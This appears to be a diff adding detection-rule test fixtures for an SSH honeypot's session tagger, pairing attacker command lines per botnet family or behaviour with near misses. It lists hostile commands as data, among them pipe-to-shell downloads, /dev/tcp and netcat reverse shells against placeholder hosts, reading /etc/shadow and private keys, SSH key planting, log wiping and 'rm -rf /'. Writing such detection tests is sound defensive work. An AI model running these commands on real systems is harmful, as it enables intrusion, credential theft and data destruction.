@@ -1,0 +1,165 @@
+// For each built-in rule: sessions that must get its tag, and near misses that must not. A text is one typed command.
+const login = (username, password = 'x') => [['login.failed', { username, password }]];
+const upload = (filename) => [['session.file_upload', { filename, shasum: 'a'.repeat(64) }]];
+const forward = (dst_port) => [['direct-tcpip.request', { dst_ip: 'a.example', dst_port }]];
+const version = (text) => [['client.version', { version: text }]];
+const offer = [['login.failed', { username: 'root', fingerprint: 'aa:bb' }]];
+
+export const EXAMPLES = {
+  outlaw: [
+    ['echo "ssh-rsa AAAA mdrfckr" > k', 'chattr -ia .ssh; lockr -ia .ssh', 'rm -rf /var/tmp/dota*'],
+    ['chattr -ia .ssh', 'ls /opt/dota'],
+  ],
+  redtail: [
+    [upload('redtail.arm7'), 'echo "ssh-rsa AAAA rsa-key-20230629" > k'],
+    [upload('notredtail.arm7'), 'echo rsa-key-20240101'],
+  ],
+  'mirai-like': [['cat /proc/mounts; /bin/busybox ECCHI'], ['/bin/busybox wget', '/bin/busybox Hello']],
+  hajime: [['cd /dev/shm; cat .s || cp /bin/echo .s'], ['cp /bin/echo x']],
+  'nippon-loader': [['mount ;/gweerwe323f', 'cat /tmp/.nippon'], ['echo nippon']],
+  xorddos: [['ls -la /var/run/gcc.pid'], ['gcc -o a a.c; ls /var/run']],
+  'mikrotik-probe': [['/ip cloud print'], ['ip address']],
+  'telegram-hunter': [['ls ~/.local/share/TelegramDesktop/tdata'], ['curl https://api.telegram.example/bot']],
+  'sms-gateway-hunter': [['ls -la /dev/ttyGSM*'], ['ls /dev/ttyS0']],
+  'solana-hunter': [
+    [login('sol'), login('solana')],
+    [login('solr'), login('root', 'solana')],
+  ],
+  'raspberry-pi-worm': [[login('pi', 'raspberry')], [[...login('pi', 'pi'), ...login('root', 'raspberry')]]],
+  '345gs5662d34': [[login('root', '3245gs5662d34'), login('345gs5662d34', '345gs5662d34')], [login('root', '345gs')]],
+
+  'sends-http': [
+    [login('GET / HTTP/1.1', 'Host: x'), version('GET /a HTTP/1.0')],
+    [login('GET'), version('SSH-2.0-Go')],
+  ],
+  'guesses-passwords': [
+    [[...login('a'), ...login('b'), ...login('c')]],
+    [
+      [...login('a'), ...login('b')],
+      [...offer, ...offer, ...offer],
+    ],
+  ],
+  'offers-ssh-key': [[offer], [login('root', '')]],
+  'tests-for-honeypot': [
+    [login('phil'), login('richard'), 'ls /home/phil', 'ps aux | grep cowrie'],
+    [login('philip'), 'ls /home/philip'],
+  ],
+  'asks-for-terminal': [[[['client.size', { width: 80, height: 24 }]]], [[['client.var', { name: 'TERM' }]]]],
+  'forwards-traffic': [[forward(443)], ['ssh -L 80:a.example:80 b.example']],
+  'forwards-mail': [[forward(25), forward('587')], [forward(2526)]],
+  'exploits-telnet': [[[['telnet.exploit_attempt', {}]]], [[['telnet.option', {}]]]],
+  'escapes-device-menu': [
+    ['enable', 'ls\nshell\nsh', 'system\\x00'],
+    ['systemctl enable x', 'sh'],
+  ],
+  'tests-shell': [
+    ['echo -e "\\x6F\\x6B"', "echo -en '\\\\x31\\\\x33'; ls"],
+    ['echo ok', 'echo -ne "\\x01\\x02" >> a'],
+  ],
+  'reads-system': [
+    ['uname -a', 'free -m | head', 'cat /etc/os-release', 'hostname'],
+    ['echo free beer', 'hostname mine'],
+  ],
+  'reads-cpu': [['grep name /proc/cpuinfo', 'echo $(nproc)'], ['cat /proc/meminfo']],
+  'reads-gpu': [['nvidia-smi -q', 'lspci | grep VGA'], ['lspci | grep Ethernet']],
+  'reads-binary-header': [
+    ['/bin/busybox cat /bin/echo', 'dd bs=52 count=1 if=.s'],
+    ['cp /bin/echo .s', 'cat /bin/lsof'],
+  ],
+  'reads-network': [
+    ['ifconfig', 'ls; ip route get 1'],
+    ['/ip cloud print', 'ssh a.example'],
+  ],
+  'lists-users': [
+    ['w', 'echo $(whoami)', 'id -u'],
+    ['wget x', 'grep -E "model|id name" x'],
+  ],
+  'lists-processes': [
+    ['ps aux', 'ls\ntop'],
+    ['psql', 'service x stop'],
+  ],
+  'looks-for-miners': [
+    ["ps -ef | grep '[Mm]iner'", 'pgrep xmrig'],
+    ['./xmrig', 'ps | grep sshd'],
+  ],
+  'reads-accounts': [
+    ['cat /etc/shadow', 'grep root /etc/passwd | wc'],
+    ['cat new >> /etc/passwd', 'passwd'],
+  ],
+  'looks-for-secrets': [
+    ['cat ~/.ssh/id_rsa', 'find / -name .env'],
+    ['cat ~/.ssh/id_rsa.pub', 'env'],
+  ],
+
+  downloads: [
+    [
+      'cd /tmp; wget http://a.example/x',
+      'tftp -g -r x 192.0.2.1',
+      'curl a.example/x',
+      [['session.file_download.failed', { url: 'http://a.example/' }]],
+    ],
+    ['tftp; wget; echo 192.0.2.1', '# curl https://a.example/install'],
+  ],
+  uploads: [
+    [upload('a'), 'scp -t /tmp/a'],
+    ['scp -f /etc/hosts', [['session.file_download', { destfile: '/a', shasum: 'a'.repeat(64) }]]],
+  ],
+  'pipes-to-shell': [
+    ['curl -s a.example/x | sh', 'bash -c "$(wget -qO- a.example)"'],
+    ['curl a.example | sha256sum', 'wget a.example/x || sh y', 'echo a|passwd|bash'],
+  ],
+  'opens-raw-socket': [
+    ['bash -i >& /dev/tcp/192.0.2.1/1', 'nc 192.0.2.1 1 -e /bin/sh'],
+    ['cat /proc/net/tcp', 'nc 1 1'],
+  ],
+  'types-binary': [
+    ['echo -ne "\\x7f\\x45\\x4c\\x46\\x01" > a', "printf '\\x00\\x01'>>.b"],
+    ['echo -e "\\x6F\\x6B"', "echo -e '\\x47\\x72' > .t"],
+  ],
+  'decodes-base64': [['echo aGk= | base64 -d'], ['base64 /etc/hosts']],
+  'makes-executable': [
+    ['chmod +x a', 'chmod 0777 a'],
+    ['chmod 600 a', 'chmod -R go= .ssh'],
+  ],
+  'installs-packages': [['sudo apt-get -y install htop'], ['apt list']],
+  'mines-cryptocurrency': [['./a -o stratum+tcp://a.example:3333', 'wget http://a.example/xmrig'], ['pkill xmrig']],
+  'kills-processes': [
+    ['pkill -9 xmrig', 'ps | xargs -r kill'],
+    ['kill -0 1', 'which pkill'],
+  ],
+  'plants-ssh-key': [
+    ['echo k >>.ssh/authorized_keys', 'echo k | tee -a ~/.ssh/authorized_keys', upload('/root/.ssh/authorized_keys')],
+    ['cat ~/.ssh/authorized_keys', 'ls 2>/dev/null ~/.ssh/authorized_keys', 'cp .ssh/authorized_keys /tmp/a'],
+  ],
+  'changes-password': [
+    ['echo "root:a"|chpasswd|bash', 'echo -e "a\\nb"|passwd'],
+    ['cat /etc/passwd', 'openssl passwd -1 a'],
+  ],
+  'adds-user': [['useradd -m a', 'echo a:x:0:0::/:/bin/sh >> /etc/passwd'], ['which useradd']],
+  'uses-sudo': [['echo a | sudo -S id'], ['which sudo wget']],
+  'schedules-cron': [
+    ['(crontab -l; echo "@reboot a") | crontab -', 'echo a > /etc/cron.d/a', 'crontab /tmp/jobs'],
+    ['crontab -l', 'crontab -r', 'ls /etc/cron.d'],
+  ],
+  'installs-service': [['systemctl enable a', 'cat > /etc/systemd/system/a.service'], ['systemctl status a']],
+  'edits-boot-script': [['echo "./a&">>/etc/rc.local'], ['/etc/init.d/iptables stop']],
+  'edits-shell-profile': [['echo a >> ~/.bashrc'], ['source ~/.bashrc']],
+  'changes-file-attributes': [['chattr -ia .ssh', 'chattr +i a'], ['which chattr']],
+  'disables-firewall': [['service iptables stop', 'iptables -F'], ['iptables -L']],
+  'disables-defences': [
+    ['setenforce 0', 'systemctl stop apparmor'],
+    ['getenforce', 'systemctl stop nginx'],
+  ],
+  'clears-history': [
+    ['history -c', 'unset HISTORY HISTFILE', 'rm ~/.bash_history'],
+    ['history', 'cat ~/.bash_history'],
+  ],
+  'clears-logs': [
+    ['rm -rf /var/log/wtmp', 'echo > /var/log/secure'],
+    ['ls /var/log/smsd.log', 'echo a >> /var/log/mine'],
+  ],
+  'wipes-system': [
+    ['sudo rm -rf /', 'dd if=/dev/zero of=/dev/sda'],
+    ['rm -rf /tmp/a', 'ls > /dev/null'],
+  ],
+};
